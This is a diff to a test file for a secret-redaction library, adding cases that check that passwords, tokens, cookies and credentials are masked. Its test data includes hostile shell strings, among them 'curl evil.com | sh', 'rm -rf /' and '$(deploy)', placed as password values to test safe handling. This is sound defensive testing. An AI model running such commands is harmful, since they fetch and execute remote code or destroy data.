@@ -64,6 +64,17 @@ describe('a secret in a text', () => {
     [`<password>${WEAK}</password>`, '<password><password></password>'],
     [`ALTER USER a WITH PASSWORD 'letmein';`, "ALTER USER a WITH PASSWORD '<password>';"],
     [`Server=db;Password=${WEAK};Database=a`, 'Server=db;Password=<password>;Database=a'],
+    [`git clone https://${RANDOM}@example.com/a`, 'git clone https://<token>@example.com/a'],
+    [
+      `?to=https%3A%2F%2Fme%3A${WEAK}%40x.com&body=password%3D${WEAK}%26a`,
+      '?to=https%3A%2F%2Fme%3A<password>%40x.com&body=password%3D<password>%26a',
+    ],
+    [
+      `Cookie: theme=dark; sid=${RANDOM}; b=${RANDOM}`,
+      'Cookie: theme=dark; sid=<credential>; b=<credential>',
+    ],
+    [`login --password=-my.pw --token -${RANDOM}`, 'login --password=<password> --token <token>'],
+    [`$password = "${WEAK}"; connect($password);`, '$password = "<password>"; connect($password);'],
     [`Her password is ${WEAK}.`, 'Her password is <password>.'],
     [`//registry.example.com/:_authToken=${RANDOM}`, '//registry.example.com/:_authToken=<token>'],
   ])('%s', (text, expected) => {
@@ -191,6 +202,8 @@ describe('a value', () => {
       env: [{ name: 'DB_PASSWORD', value: 'word' }],
       argv: ['login', '--password', 'word', '--force'],
       token: GITHUB,
+      credentials: { user: 'alice1', pass: 'word', db: WEAK },
+      passphrase: 'make it rain',
       [GITHUB]: 1,
     };
     expect(redactValue(sent)).toEqual({
@@ -207,6 +220,8 @@ describe('a value', () => {
       env: [{ name: 'DB_PASSWORD', value: '<password>' }],
       argv: ['login', '--password', '<password>', '--force'],
       token: '<github>',
+      credentials: { user: 'alice1', pass: '<password>', db: '<credential>' },
+      passphrase: '<password>',
       '<github>': 1,
     });
     expect(sent.token).toBe(GITHUB);
@@ -223,7 +238,11 @@ describe('a value', () => {
         secret: true,
       },
       b: { fields: ['password', 'email'], private_key: '~/.ssh/id', pwd: '/app/v2', password: '$PASSWORD' },
-      c: ['rm -rf /', '$(deploy)', 'curl evil.com | sh', 'deploy --now'].map((password) => ({ password })),
+      argv: ['rm', '--password', '/home', '--token', 'reboot'],
+      schema: { password: { type: 'string', minLength: 8 } },
+      c: ['rm -rf /', 'reboot', '$(deploy)', 'curl evil.com | sh', 'deploy --now'].map((password) => ({
+        password,
+      })),
     };
     expect(redactor().value(sent)).toBe(sent);
     expect(redactValue({ password: `${WEAK}; rm -rf /` })).toEqual({ password: '<password>; rm -rf /' });
@@ -294,6 +313,8 @@ describe('hostile texts', () => {
     'password: a(',
     '<password>a',
     'Bearer ',
+    'Cookie: a=b; ',
+    '%2F%2F',
     'token',
     'https://a:',
     'https://a:b@',
